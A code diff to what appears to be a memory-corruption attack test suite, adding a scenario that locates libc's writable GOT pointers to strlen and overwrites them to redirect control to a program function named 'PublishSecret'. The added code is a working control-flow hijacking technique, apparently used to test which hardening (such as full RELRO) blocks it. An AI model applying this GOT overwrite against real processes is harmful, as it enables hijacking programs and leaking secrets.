@@ -4,6 +4,7 @@ import ctypes
 import errno
 import functools
 import mmap
+import os
 import subprocess
 import sys
 from collections.abc import Callable
@@ -11,7 +12,8 @@ from dataclasses import replace
 
 from attacks import binary
 from attacks.chain import Chain, libc_syscall_instruction
-from attacks.model import AI, CONTEXTS, PAYLOAD, Corruption, Row, Scene
+from attacks.memory import WORD, Memory
+from attacks.model import AI, CF, CONTEXTS, PAYLOAD, Corruption, Row, Scene
 from attacks.targets import DECODER, INSIDER, JOBS, Victim
 from benchmarks.toolchain import TRACKING_FILES
 
@@ -118,6 +120,27 @@ def got_entry(scene: Scene) -> None:
     memory.write_string(memory.symbol("title"), PAYLOAD)
 
 
+@functools.cache
+def _libc_strlen_slots() -> list[int]:
+    """The offsets of libc's writable pointers to strlen. It has none if linked with full RELRO."""
+    own = Memory(os.getpid())
+    strlen = ctypes.cast(ctypes.CDLL(None).strlen, ctypes.c_void_p).value
+    return [
+        address - own.libc_base
+        for span, rights, file in own.mappings()
+        if file == str(own.libc) and "w" in rights
+        for address in span[::WORD]
+        if ctypes.c_uint64.from_address(address).value == strlen
+    ]
+
+
+def libc_got_entry(scene: Scene) -> None:
+    """Points libc's own GOT entry for `strlen` at a function of the program, which `puts` calls."""
+    memory = scene.memory
+    for slot in _libc_strlen_slots():
+        memory.write_word(memory.libc_base + slot, memory.symbol("PublishSecret"))
+
+
 def trace_monitor(scene: Scene) -> None:
     """An unprivileged victim seizes its monitor. Without one, a child of its own stands in."""
     scene.request = f"trace {scene.monitor}"
@@ -157,6 +180,7 @@ ROWS = [
         toolchain=TRACKING_FILES,
     ),
     _row(Victim(DECODER), got_entry),
+    replace(_row(_JOBS, libc_got_entry, (CF,)), available=lambda: bool(_libc_strlen_slots())),
     replace(_refused(trace_monitor), unprivileged=True),
     replace(_refused(write_monitor), unprivileged=True),
 ]
